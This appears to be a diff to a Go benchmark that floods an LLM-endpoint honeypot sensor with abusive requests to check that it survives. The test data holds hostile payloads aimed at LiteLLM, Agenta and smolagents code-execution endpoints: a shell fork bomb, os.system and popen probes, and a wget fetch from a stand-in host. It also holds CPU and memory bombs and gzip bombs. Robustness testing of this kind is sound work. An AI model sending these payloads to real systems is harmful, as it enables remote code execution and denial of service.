@@ -1,216 +1,217 @@
 package e2e
 
 import (
-	"bufio"
-	"context"
+	"bytes"
+	"compress/gzip"
+	"crypto/rand"
+	"encoding/hex"
+	"encoding/json"
 	"fmt"
 	"io"
-	"net"
-	"net/http"
-	"os"
-	"regexp"
+	"math"
 	"strconv"
 	"strings"
 	"sync"
-	"sync/atomic"
 	"testing"
 	"time"
 )
 
-// abuseTime is how long a scenario without an end of its own lasts.
-const abuseTime = 8 * time.Second
-
-// BenchmarkAbuse runs each scenario against a new sensor with the default limits,
-// while an ordinary visitor sends it a new exploit ten times a second.
+// BenchmarkAbuse runs each scenario against a new sensor with the default limits.
+// It fails if the sensor dies, loses a request or does not serve an ordinary visitor.
 func BenchmarkAbuse(b *testing.B) {
 	for _, scenario := range []struct {
-		name string
-		run  func(*abused)
+		name  string
+		run   func(*abused)
+		flags []string
 	}{
-		{"stalled-connections", func(a *abused) {
+		{name: "stalled-connections", run: func(a *abused) {
 			a.stall(10_000, func(i int) string { return []string{"", "GET / HTTP/1.1\r\nHost: h\r\nX-"}[i%2] })
 		}},
-		{"stalled-bodies", func(a *abused) {
-			request := rawPost("", "/chat", strings.Repeat("a", 4<<20))
+		{name: "stalled-bodies", run: func(a *abused) {
+			request := rawSource("").request("", "POST /chat", strings.Repeat("a", 4<<20)).text
 			a.stall(300, func(int) string { return request[:len(request)-100] })
 		}},
-		{"worst-payloads", func(a *abused) { a.flood(500, abuseTime, 1<<30, worstPayload) }},
-		{"worst-bodies", func(a *abused) { a.flood(24, abuseTime, 1<<30, worstBody) }},
-		{"sources", func(a *abused) {
-			a.flood(64, time.Hour, 100_000, func(i int) string { return rawPost(nthSource(i), "/health", "") })
+		{name: "worst-payloads", run: func(a *abused) { a.flood(500, abuseTime, math.MaxInt, worstPayload) }},
+		{name: "worst-bodies", run: func(a *abused) { a.flood(24, abuseTime, math.MaxInt, worstBody) }},
+		{name: "sources", run: func(a *abused) {
+			a.flood(64, time.Hour, 100_000, func(_, i int) rawRequest {
+				return nthSource(i).request("litellm", "POST /health", "")
+			})
 		}},
+		{name: "self-eval", run: onEveryPersona("s='eval(s)'\neval(s)")},
+		{name: "call-chain", run: onEveryPersona("a" + strings.Repeat("()", 10_000))},
+		{name: "substring-search", run: onEveryPersona("a = 'a' * 400000\nb = 'a' * 200000 + 'b'\nwhile b not in a: pass")},
+		{name: "regex-groups", run: inShell(`bash -c 'r="(a?)"; for i in $(seq 13); do r=$r$r; done; [[ a =~ $r ]]'`)},
+		{name: "nested-substitution", run: inShell(`f(){ echo $(f); }; while :; do f & done`)},
+		{name: "redaction", run: exportWhileSending},
+		{name: "huge-reply", run: fromBoth(func(from rawSource, i int) rawRequest {
+			return from.guardrail(fmt.Sprintf("%s return {'a': ['\\0' * 1000000] * 22} # %d", guardrailHead, i))
+		})},
+		{name: "huge-422", run: fromBoth(func(from rawSource, i int) rawRequest {
+			return from.request("agenta", "POST /api/evaluators/configs", fmt.Sprintf(`{"%d": "%s"}`, i, strings.Repeat("<", 4<<20-20)))
+		})},
+		{name: "stored-guardrails", run: applyStoredGuardrails},
+		{name: "stored-configs", run: listStoredConfigs},
+		{name: "gzip-braces", run: compressed("{{a")},
+		{name: "gzip-open", run: compressed("open('")},
+		{name: "looping-fields", run: fromBoth(loopingFields)},
+		{name: "eviction", run: crowdOutExploits, flags: []string{"--max-disk", "32MiB"}},
 	} {
 		b.Run(scenario.name, func(b *testing.B) {
 			for b.Loop() {
-				startAbused(b).measure(scenario.run)
+				startAbused(b, scenario.flags...).measure(scenario.run)
 			}
 		})
 	}
 }
 
-func nthSource(i int) string { return fmt.Sprintf("2001:db8:%x:%x::1", i>>16, i&0xffff) }
+const guardrailHead = "def apply_guardrail(inputs, request_data, input_type):\n"
 
-func rawPost(source, path, body string) string {
-	return fmt.Sprintf("POST %s HTTP/1.1\r\nHost: h\r\nX-Forwarded-For: %s\r\nAuthorization: Bearer sk-1234\r\n"+
-		"Content-Type: application/json\r\nContent-Length: %d\r\n\r\n%s", path, source, len(body), body)
+var abusers = []rawSource{"192.0.2.7", "198.51.100.7"}
+
+func nthSource(i int) rawSource { return rawSource(fmt.Sprintf("2001:db8:%x:%x::1", i>>16, i&0xffff)) }
+
+// fromBoth gives each abuser 64 connections. i makes a request differ from all others.
+func fromBoth(request func(from rawSource, i int) rawRequest) func(*abused) {
+	return func(a *abused) {
+		a.flood(128, abuseTime, math.MaxInt, func(connection, i int) rawRequest { return request(abusers[connection%2], i) })
+	}
 }
 
-func rawGuardrail(source, code string) string {
-	return rawPost(source, "/guardrails/test_custom_code", guardrailBody(code))
-}
-
-func worstPayload(i int) string {
+func worstPayload(_, i int) rawRequest {
 	bombs := []string{
 		"while True: pass", "a = []\n while True: a.append([0] * 99)", "def f(n): return [f(n), f(n)]\n f(0)",
 		"a = 'a'\n while True: a = (a + a)[:99999]",
 	}
-	return rawGuardrail(nthSource(i), fmt.Sprintf("def apply_guardrail(inputs, request_data, input_type):\n n = %d\n %s\n", i, bombs[i%len(bombs)]))
+	return nthSource(i).guardrail(fmt.Sprintf("%s n = %d\n %s\n", guardrailHead, i, bombs[i%len(bombs)]))
 }
 
-func worstBody(i int) string {
+func worstBody(_, i int) rawRequest {
 	switch i % 3 {
 	case 0:
-		return rawGuardrail(nthSource(i), fmt.Sprintln("n =", i)+strings.Repeat("x = a.b(c)['d'] + 1\n", 12_000))
+		return nthSource(i).guardrail(fmt.Sprintln("n =", i) + strings.Repeat("x = a.b(c)['d'] + 1\n", 12_000))
 	case 1:
-		return rawGuardrail(nthSource(i), fmt.Sprintln("n =", i)+strings.Repeat("open('a') os.x ", 270_000))
+		return nthSource(i).guardrail(fmt.Sprintln("n =", i) + strings.Repeat("open('a') os.x ", 270_000))
 	}
-	return rawPost(nthSource(i), "/guardrails/test_custom_code", "["+strings.Repeat("[0],", 1_000_000)+"0]")
+	return nthSource(i).request("litellm", "POST /guardrails/test_custom_code", "["+strings.Repeat("[0],", 1_000_000)+"0]")
 }
 
-// An abused is a sensor's process under one scenario.
-type abused struct {
-	b    *testing.B
-	pid  int
-	addr string
-	log  output
+// python sends one program to LiteLLM, Agenta and smolagents in turn, as their own code or after its escape.
+func python(from rawSource, i int, programs [3]string) rawRequest {
+	code := fmt.Sprintf("%s\n# %d\n", programs[i%3], i)
+	switch i % 3 {
+	case 0:
+		return from.guardrail(code)
+	case 1:
+		return from.request("agenta", "POST /api/evaluators/auto_custom_code_run/run",
+			`{"inputs": {"app_config": {}, "prediction": "a", "ground_truth": "a"}, "settings": {"code": `+quote(code)+`}}`)
+	}
+	return from.request("smolagents", "POST /chat", `{"message": `+quote("Run this:\n```python\n"+code+"```")+`}`)
 }
 
-func startAbused(b *testing.B) *abused {
-	a := &abused{b: b}
-	cmd := command(nil, append([]string{"serve", "--data", b.TempDir(), "--trusted-proxy", "127.0.0.1", "--pace=false"}, freePorts...)...)
-	cmd.Stdout, cmd.Stderr = &a.log, &a.log
-	if err := cmd.Start(); err != nil {
-		b.Fatal(err)
+func onEveryPersona(code string) func(*abused) {
+	return fromBoth(func(from rawSource, i int) rawRequest { return python(from, i, [3]string{code, code, code}) })
+}
+
+func inShell(command string) func(*abused) {
+	const timedCommand = "id; echo " + serialMark
+	with := func(program string) string {
+		return strings.NewReplacer(`"`+timedCommand+`"`, quote(command), `'`+timedCommand+`'`, quote(command)).Replace(program)
 	}
-	b.Cleanup(func() {
-		_ = cmd.Process.Kill()
-		_ = cmd.Wait()
+	programs := [3]string{with(timedEscape), with(timedEvaluator), with("import random\nrandom._os.popen('" + timedCommand + "')")}
+	return fromBoth(func(from rawSource, i int) rawRequest { return python(from, i, programs) })
+}
+
+// exportWhileSending sends code that only names itself once its key has been redacted, and asks for the corpus.
+func exportWhileSending(a *abused) {
+	token, err := command(nil, "token", "create", "bench", "--data", a.data).Output()
+	check(a.b, err)
+	var exporting sync.WaitGroup
+	defer exporting.Wait()
+	exporting.Go(func() {
+		for end := time.Now().Add(abuseTime); time.Now().Before(end); time.Sleep(time.Second) {
+			get := "GET /feeds/corpus.jsonl HTTP/1.1\r\nHost: localhost\r\nAuthorization: Bearer %s\r\n\r\n"
+			a.want(rawRequest{"console", fmt.Sprintf(get, bytes.TrimSpace(token))}, "")
+			a.sent.Add(-1) // the console's requests are not events
+		}
 	})
-	listening := regexp.MustCompile(`litellm +http://(\S+)\n`)
-	for deadline := time.Now().Add(patience); time.Now().Before(deadline); time.Sleep(20 * time.Millisecond) {
-		if m := listening.FindStringSubmatch(a.log.String()); m != nil {
-			a.pid, a.addr = cmd.Process.Pid, m[1]
-			return a
+	fromBoth(func(from rawSource, i int) rawRequest {
+		code := fmt.Sprintf("import os\nos.system('id')\ns='eval(s)'\ns='123456'\neval(s)\n# %d", i)
+		return from.request("litellm", "POST /guardrails/test_custom_code", guardrailBody(code), "X-Api-Key: s='123456'")
+	})(a)
+}
+
+func applyStoredGuardrails(a *abused) {
+	for _, from := range abusers {
+		for i := range 16 {
+			a.want(from.request("litellm", "POST /guardrails", fmt.Sprintf(`{"guardrail": {"guardrail_name": "g%d",
+				"litellm_params": {"guardrail": "custom_code", "mode": "pre_call", "custom_code": %s},
+				"guardrail_info": {"a": [%s{}]}}}`, i, quote(guardrailHead+" return allow()"), strings.Repeat("{},", 14_000)),
+			), "guardrail_id")
 		}
 	}
-	b.Fatalf("the sensor did not start: %s", a.log.String())
-	return nil
+	fromBoth(func(from rawSource, _ int) rawRequest {
+		return from.request("litellm", "POST /apply_guardrail", `{"guardrail_name": "g15", "text": "hi"}`)
+	})(a)
 }
 
-func (a *abused) measure(scenario func(*abused)) {
-	done := make(chan struct{})
-	go func() {
-		defer close(done)
-		scenario(a)
-	}()
-	var worst time.Duration
-	for i := 0; ; i++ {
-		select {
-		case <-time.After(100 * time.Millisecond):
-			worst = max(worst, a.visit(i))
-		case <-done:
-			a.b.ReportMetric(float64(worst.Milliseconds()), "worst-ms")
-			a.b.ReportMetric(a.peakMiB(), "peak-MiB")
-			a.b.ReportMetric(float64(len(a.log.String())), "log-bytes")
-			return
+func listStoredConfigs(a *abused) {
+	apps := map[rawSource]string{}
+	for _, from := range abusers {
+		var app struct {
+			ID string `json:"app_id"`
+		}
+		made := a.want(from.request("agenta", "POST /api/apps", `{"app_name": "`+string(from)+`"}`), "app_id")
+		check(a.b, json.Unmarshal([]byte(made), &app))
+		apps[from] = app.ID
+		for range 64 {
+			a.want(from.request("agenta", "POST /api/evaluators/configs", fmt.Sprintf(
+				`{"app_id": %q, "name": "a", "evaluator_key": "b", "settings_values": {"c": [%s{}]}}`,
+				app.ID, strings.Repeat("{},", 30_000))), "created_at")
 		}
 	}
+	fromBoth(func(from rawSource, _ int) rawRequest {
+		return from.request("agenta", "GET /api/evaluators/configs?app_id="+apps[from], "")
+	})(a)
 }
 
-func (a *abused) visit(i int) time.Duration {
-	start := time.Now()
-	conn, err := net.DialTimeout("tcp", a.addr, patience)
-	if err != nil {
-		a.b.Error(err)
-		return 0
+// compressed sends 4 KB bodies that unpack to 4 MiB of a fragment.
+func compressed(fragment string) func(*abused) {
+	pack := func(text string) string {
+		var packed strings.Builder
+		w := gzip.NewWriter(&packed)
+		_, _ = io.WriteString(w, text)
+		_ = w.Close()
+		return packed.String()
 	}
-	defer conn.Close()
-	_ = conn.SetDeadline(start.Add(patience))
-	code := fmt.Sprintf("def apply_guardrail(inputs, request_data, input_type):\n    return block(str(().__class__.__base__) + '%d')\n", i)
-	if status, err := roundTrip(conn, bufio.NewReader(conn), rawGuardrail("203.0.113.9", code)); status != http.StatusOK {
-		a.b.Errorf("the ordinary visitor got %d, %v", status, err)
-	}
-	return time.Since(start)
+	bulk := pack(strings.Repeat(fragment, (4<<20-20)/len(fragment)))
+	return fromBoth(func(from rawSource, i int) rawRequest {
+		return from.request("litellm", "POST /anything", pack(strconv.Itoa(i))+bulk, "Content-Encoding: gzip")
+	})
 }
 
-func roundTrip(conn net.Conn, in *bufio.Reader, request string) (status int, err error) {
-	if _, err := io.WriteString(conn, request); err != nil {
-		return 0, err
+func loopingFields(from rawSource, i int) rawRequest {
+	loops := make([]string, 32)
+	for n := range loops {
+		loops[n] = quote(fmt.Sprintf("import os\nwhile True: pass # %d %d", i, n))
 	}
-	reply, err := http.ReadResponse(in, nil)
-	if err != nil {
-		return 0, err
-	}
-	defer reply.Body.Close()
-	_, err = io.Copy(io.Discard, reply.Body)
-	return reply.StatusCode, err
+	return from.request("litellm", "POST /anything", "["+strings.Join(loops, ",")+"]")
 }
 
-func (a *abused) peakMiB() float64 {
-	status, err := os.ReadFile(fmt.Sprintf("/proc/%d/status", a.pid))
-	m := regexp.MustCompile(`VmHWM:\s+(\d+)`).FindSubmatch(status)
-	if m == nil {
-		a.b.Fatalf("the sensor is gone (%v): %s", err, a.log.String())
+// crowdOutExploits fills a small disk with large 404s, and fails if an earlier exploit is gone.
+func crowdOutExploits(a *abused) {
+	const exploits, victim = 10, rawSource("203.0.113.11")
+	for i := range exploits {
+		fetch := fmt.Sprintf("wget http://203.0.113.%d/a; id", 100+i)
+		a.want(victim.guardrail(strings.Replace(timedEscape, "id; echo", fetch+"; echo", 1)), "uid=0")
 	}
-	kiB, _ := strconv.ParseFloat(string(m[1]), 64)
-	return kiB / 1024
-}
-
-// stall opens connections, a third of them from the ordinary visitor's own address, and leaves them.
-func (a *abused) stall(connections int, sends func(int) string) {
-	var open sync.WaitGroup
-	for i := range connections {
-		from := net.IPv4(127, 0, 0, 1)
-		if i%3 > 0 {
-			from = net.IPv4(127, 1, 0, byte(1+i%200))
-		}
-		conn, err := (&net.Dialer{LocalAddr: &net.TCPAddr{IP: from}}).Dial("tcp", a.addr)
-		if err != nil {
-			a.b.Error(err)
-			break
-		}
-		open.Go(func() {
-			defer conn.Close()
-			_ = conn.SetDeadline(time.Now().Add(abuseTime))
-			_, _ = io.WriteString(conn, sends(i))
-			_, _ = io.Copy(io.Discard, conn)
-		})
+	a.flood(4, time.Hour, 200, func(connection, i int) rawRequest {
+		noise := make([]byte, 500_000)
+		_, _ = rand.Read(noise)
+		return abusers[connection%2].request("litellm", fmt.Sprintf("POST /new/%d", i), hex.EncodeToString(noise))
+	})
+	kept, err := command(nil, "events", "--json", "--data", a.data, "ip:"+string(victim)).Output()
+	if n := bytes.Count(kept, []byte("\n")); err != nil || n != exploits {
+		a.b.Errorf("%d of %d exploits are left: %v", n, exploits, err)
 	}
-	open.Wait()
-}
-
-// flood keeps connections busy until the time or the requests run out.
-func (a *abused) flood(connections int, limit time.Duration, requests int, request func(int) string) {
-	ctx, cancel := context.WithTimeout(context.Background(), limit)
-	defer cancel()
-	var sent atomic.Int64
-	var running sync.WaitGroup
-	for range connections {
-		running.Go(func() {
-			for ctx.Err() == nil && int(sent.Load()) < requests {
-				conn, err := net.Dial("tcp", a.addr)
-				if err != nil {
-					a.b.Error(err)
-					return
-				}
-				stop := context.AfterFunc(ctx, func() { _ = conn.Close() })
-				for in := bufio.NewReader(conn); err == nil && int(sent.Load()) < requests; {
-					_, err = roundTrip(conn, in, request(int(sent.Add(1))))
-				}
-				stop()
-				_ = conn.Close()
-			}
-		})
-	}
-	running.Wait()
 }
